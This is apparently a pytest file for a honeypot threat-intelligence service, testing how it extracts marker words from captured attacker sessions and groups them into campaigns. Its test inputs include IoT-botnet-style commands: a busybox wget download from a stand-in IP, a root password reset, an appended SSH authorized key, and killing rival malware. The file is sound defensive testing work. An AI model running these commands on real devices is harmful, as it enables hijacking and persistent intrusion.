import pytest

from tests.support.samples import fresh, fresh_hash, fresh_ip, trap
from vedette_intel.intake.traps import markers

LOGIN = ["enable", "shell", "sh"]


@pytest.mark.parametrize(
    ("command", "word"),
    [
        ("/bin/busybox HERON", "HERON"),
        ("cat /proc/mounts; /bin/busybox heron\n", "heron"),
        ("echo xK9qZ2", "xK9qZ2"),
        ("uname -a && echo 'heron_was_here'; id", "heron_was_here"),
        (r'echo -ne "\x48\x45\x52\x4f\x4e\r\n"', "HERON"),
        (r"echo -e '\\110\\105\\122\\117\\116'", "HERON"),
        (">/var/tmp/.heron && cd /var/tmp", ".heron"),
        ("cp /bin/echo heronHelper", "heronHelper"),
        ("cd /tmp; ./heron.arm7 telnet", "heron.arm7"),
        ("cat /dev/shm/.heron", ".heron"),
    ],
)
def test_a_made_up_word_is_a_marker(command, word):
    assert markers.made_up([*LOGIN, command], with_stock=True) == [word]


@pytest.mark.parametrize(
    "command",
    [
        "uname -a; /bin/./uname -s; /bin/busybox uname; busybox --help; /bin/busybox",
        "busybox wget http://192.0.2.1/tmp/heron; busybox sha256sum x; busybox dos2unix",
        r'echo TEST; echo -n login_success; echo -e "\x6F\x6B"; echo 1337; echo $SHELL; echo AAAA',
        "echo Tr0ubador | passwd --stdin root; echo heronpass > /tmp/p",
        "chmod +x update.sh; ./x86_64; ./mipsel; chmod 777 bins.sh; ./arm7.sh",
        "rm -rf /tmp/rival.sh; pkill -9 rival.sh",
        "mkdir -p .ssh; echo k >> authorized_keys; ls 2>/dev/null; cat /etc/heron > /etc/resolv",
    ],
)
def test_everyday_words_are_no_markers(command):
    assert markers.made_up([command], with_stock=True) == []


def visit(intel, *commands, **fields):
    body = trap(*LOGIN, *commands, honeypotType="custom", **fields)
    return intel.post("/api/trap-intel", body)["campaignMatch"]


def test_a_fixed_marker_makes_a_campaign_and_random_ones_and_uname_do_not(world, intel):
    extras = [[], ["cat /proc/mounts"], [], ["id"]]
    bots = [fresh_ip() for _ in extras]
    first, second, campaign, fourth = (
        visit(intel, *extra, "/bin/busybox HERON", attacker=bot)
        for bot, extra in zip(bots, extras, strict=True)
    )
    others = [f"/bin/busybox {word}" for word in ("QXZVB", "MKTRW", "JDPLF")] + ["uname -a"] * 3
    assert [visit(intel, each) for each in others] == [None] * 6
    assert (first, second, fourth) == (None, None, campaign)
    assert {row["value"] for row in intel.get("/api/iocs", campaign=campaign)} == set(bots)

    found = intel.get(f"/api/campaigns/{campaign}")
    (reason,) = found["reasons"]
    assert (reason["kind"], reason["sample"], found["severity"]) == ("marker", "HERON", "medium")
    stranger = intel.using(world.key("analyst", org_id=fresh("org")))
    assert "HERON" not in str(stranger.get(f"/api/campaigns/{campaign}"))


def test_a_word_from_a_published_source_merges_no_campaigns(intel):
    campaigns = {
        [visit(intel, "/bin/busybox ECCHI", payloads=payloads) for _ in range(3)][-1]
        for payloads in ([fresh_hash()], [fresh_hash()], [])
    }
    assert len(campaigns - {None}) == 3
